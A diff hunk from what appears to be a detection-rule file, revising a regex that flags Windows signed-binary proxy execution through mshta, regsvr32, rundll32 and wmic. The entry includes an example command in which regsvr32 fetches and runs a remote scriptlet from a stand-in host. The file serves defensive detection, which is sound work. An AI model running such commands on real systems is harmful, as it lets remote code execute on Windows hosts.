@@ -227,7 +227,7 @@
 - does: run-through-proxy
   target: a Windows host program
   traits: grave
-  pattern: '^mshta .*(https?://|vbscript:|javascript:)|^regsvr32 .*/i:https?:|^rundll32 .*javascript:|^wmic .*/format:.?https?:'
+  pattern: '^mshta .*(https?://\w|(vb|java)script:.*(execute|\.run|getobject))|^regsvr32 .*/i:https?:|^rundll32 .*javascript:|^wmic .*/format:.?https?:'
   examples: ["regsvr32 /s /i:https://a.test/b.sct scrobj.dll"]
 - does: push-repository
   target: another registry
